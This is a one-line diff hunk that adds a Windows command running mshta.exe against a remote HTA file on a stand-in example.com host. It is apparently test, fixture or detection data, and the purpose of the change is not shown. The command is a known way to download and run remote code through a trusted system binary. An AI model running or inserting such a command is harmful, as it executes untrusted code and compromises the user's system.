@@ -1,0 +1,1 @@
+mshta.exe https://files.example.com/none/page.hta
